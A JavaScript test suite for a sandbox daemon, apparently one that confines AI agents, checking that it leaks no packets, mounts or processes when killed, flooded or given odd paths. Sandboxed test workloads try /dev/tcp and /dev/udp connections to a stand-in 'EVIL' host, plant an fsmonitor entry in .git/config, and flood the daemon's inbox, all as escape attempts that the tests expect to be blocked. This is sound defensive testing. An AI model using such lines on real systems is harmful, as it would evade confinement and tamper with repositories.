import t from 'tap';
import { EVIL } from '../testbed/addresses.js';
import { bootWithProject } from '../testbed/project.js';
import { quote } from '../testbed/shell.js';

const { host, operator, lasting, settled, project } = await bootWithProject(t);
await operator('agentguard workspace add .');

const DAEMON = "$(pgrep -u root -f 'dist/daemon[.]js$')";
const LAUNCHES = '/var/lib/agentguard/profiles/default/launches';
const linesOf = async (profile = 'default') =>
  (await host.must(`cat /var/log/agentguard/launches/${profile}.jsonl`))
    .trim()
    .split('\n')
    .map((line) => JSON.parse(line));

await t.test('killed at random moments under 200 launches at once, it leaks no packet, mount or process', async (t) => {
  const COUNT = 200;
  const mounts = await host.must('cat /proc/self/mountinfo');
  const config = await host.must(`cat ${project}/.git/config`);
  const work = `setsid -f sleep 600 &>/dev/null; echo '[core] fsmonitor = planted' >>.git/config; : >started/$0
    try() { { echo x >/dev/udp/${EVIL.v4}/7000; : <>/dev/tcp/${EVIL.v4}/7000; } 2>/dev/null; }
    try; flock -s ~/gate true; try; exit $(($0 % 100))`;
  // One that finds the daemon down is refused, and is tried again.
  const launch = `for _ in {1..50}; do sandbox-exec bash -c ${quote(work)} $n 2>/dev/null; code=$?; ((code == 125)) || break; sleep 1.$RANDOM; done; echo $n $code`;
  await host.must('cd /var/lib/ai-sandbox; : >gate; chmod 644 gate');
  await host.background('echo $$ >/tmp/gatekeeper; exec 5</var/lib/ai-sandbox/gate; flock 5; exec sleep 600');
  await host.until('test -s /tmp/gatekeeper');
  // Each kill waits for a random number of further launches, so that a slow machine still gets them all started.
  const killing = host.run(
    `cd ${project}; count() { local all=(started/*); started=\${#all[@]}; }
    kills=0; until [[ -e /tmp/enough ]] || ((SECONDS > 200)); do
      count; goal=$((started + RANDOM % 50))
      while count; ((started < goal && started < ${COUNT} && SECONDS < 200)); do sleep 0.05; done
      sleep $((started < ${COUNT} ? 0 : RANDOM % 3)).$((RANDOM % 5))$((RANDOM % 10))
      kill -KILL ${DAEMON} 2>/dev/null && ((++kills % 3 == 0)) && nft flush ruleset
    done; echo $kills`,
    { timeout: 250_000 },
  );
  const launching = host.asOperator(
    `cd ${project}; mkdir started; for n in {1..${COUNT}}; do (${launch}) & done; wait`,
    { timeout: 250_000 },
  );
  await host.until(`(($(ls ${project}/started | wc -l) == ${COUNT}))`, { patience: 200_000 });
  t.equal(await host.must('cat /proc/self/mountinfo'), mounts, 'with all of them running, the host has no new mount');
  await host.must('sleep 2; kill $(</tmp/gatekeeper)');
  const { stdout } = await launching;
  await host.must('sleep 2; touch /tmp/enough');
  t.ok(Number((await killing).stdout) >= 4, 'it was killed throughout');

  const numbers = Array.from({ length: COUNT }, (_, index) => index + 1);
  t.same(stdout.trim().split('\n').sort(), numbers.map((n) => `${n} ${n % 100}`).sort(), 'each ran to its own end');
  await host.until(`[[ $(ls ${LAUNCHES} | xargs) == 'inbox pause' ]]`);
  await settled();
  const lines = (await linesOf()).filter(({ trial }) => !trial);
  const launches = lines.filter(({ event }) => event === 'launch');
  const exitsOf = ({ id }) => lines.filter((line) => line.event === 'exit' && line.id === id);
  t.same(
    launches.filter((one) => exitsOf(one).length !== 1),
    [],
    'each launch has one exit',
  );
  t.equal(lines.filter(({ event }) => event === 'exit').length, launches.length, 'and each exit a launch');
  t.same(
    launches
      .map((one) => `${one.command.at(-1)} ${exitsOf(one)[0]?.code}`)
      .filter((line) => !/ (125|null)$/.test(line))
      .sort(),
    stdout.trim().split('\n').sort(),
    'with the code that it ended with',
  );
  t.equal(await host.world.forbiddenPackets(), 0);
  t.equal((await host.run('pgrep -u ai-sandbox')).stdout, '');
  t.equal(await host.must("pgrep -cxf 'nft -i'"), '1\n');
  t.equal(await host.must('cat /proc/self/mountinfo'), mounts);
  t.equal(await host.must(`cat ${project}/.git/config`), config);
  t.notMatch(await host.must(`ls -l /proc/${DAEMON}/fd`), /mnt:|\/home\/op|answers/, 'nor does it hold a view open');
  await host.asOperator(`echo x >/dev/udp/${EVIL.v4}/7000`);
  t.ok((await host.world.forbiddenPackets()) > 0, "the operator's packet does arrive");
  await operator('rm -r started');
});

await t.test('a launch and a run go on through a kill', async (t) => {
  const launch = await lasting();
  const run = operator(
    `agentguard run -d good.test -- sh -c ': >up; until [ -e go ]; do sleep 0.05; done; curl -s https://good.test; exit 7'`,
  );
  await host.until(`test -e ${project}/up`);
  await host.stop('keeper');
  t.match((await launch.run('curl -s https://good.test')).output, 'hello');
  t.match(await operator('agentguard run true'), { code: 125, stderr: /daemon is not running/ });
  await host.install();
  await operator('git config user.name Later');
  await t.resolves(
    host.until(
      `grep -q Later /proc/$(pgrep -u ai-sandbox -f '^bash -c mkfif[o]' | tail -1)/root${project}/.git/hooks/.agentguard-config`,
    ),
    'the next daemon looks after its guards',
  );
  await operator('touch go');
  t.match(await run, { code: 7, stdout: 'hello' });
  t.equal((await launch.end()).code, 0);
  await operator('rm up go');
});

await t.test("a flood from one sandbox does not hold up another's launch", async (t) => {
  await host.must('agentguard profile add quiet');
  const ticks = async () =>
    (await host.must(`cut -d' ' -f14,15 /proc/${DAEMON}/stat`)).split(' ').reduce((sum, one) => sum + Number(one), 0);
  // As an agent without the view can, and as any can in its workspace.
  await host.background(
    `echo $$ >/var/lib/ai-sandbox/flood; while :; do echo "launch $$.$RANDOM"; echo "exit 1.$RANDOM"; done >${LAUNCHES}/inbox`,
    { user: 'ai-sandbox' },
  );
  const launch = await lasting().catch(() => undefined);
  await launch.run(`setsid -f timeout 60 python3 -c "
import os
while True: os.utime('.git/HEAD'); os.utime('.git/index')" &>/dev/null`);
  const [before, began] = [await ticks(), Date.now()];
  const { stdout } = await host.asOperator('for n in {1..20}; do sandbox-exec --profile quiet echo ran; done');
  t.equal(stdout, 'ran\n'.repeat(20));
  await host.must('sleep 2');
  t.ok(
    ((await ticks()) - before) * 10 < (Date.now() - began) / 2,
    'the daemon rests from the flood for most of the time',
  );
  await host.must('kill $(</var/lib/ai-sandbox/flood)');
  await launch.end();
  t.equal((await linesOf('quiet')).filter(({ event, trial }) => event === 'launch' && !trial).length, 20);
});

await t.test('a launch from a directory whose path is too long to read does not end it', async (t) => {
  const daemon = await host.must(`echo ${DAEMON}`);
  const { stdout } = await operator(`cd ~; name=$(printf %0200d 0); for _ in {1..25}; do mkdir $name; cd $name; done
    sudo -n -u ai-sandbox /usr/local/bin/sandbox-exec echo ran || :; cd ~; rm -r $name`);
  t.equal(stdout, 'ran\n');
  t.equal(await host.must(`echo ${DAEMON}`), daemon);
});

await t.test('while nothing happens it does nothing', async (t) => {
  await settled();
  const wakes = async () => Number(await host.must(`awk '/^voluntary_ctxt/ { print $2 }' /proc/${DAEMON}/status`));
  await host.must('sleep 2');
  const before = await wakes();
  await host.must('sleep 3');
  // Node's garbage collector may wake it once or twice.
  t.ok((await wakes()) - before < 10);
});

await t.test('a saved policy takes effect whatever the PID files and the locale say', async (t) => {
  await host.must('echo 1 | tee /run/agentguard/*.pid; LC_ALL=de_DE.UTF-8 LC_NUMERIC=de_DE.UTF-8 agentguard install');
  await host.must("sed -i 's/^deny: .*/deny: [good.test]/' /etc/agentguard/policy.yaml");
  await t.resolves(host.until('sandbox-exec curl -s http://good.test | grep blocked', { user: 'op' }));
});
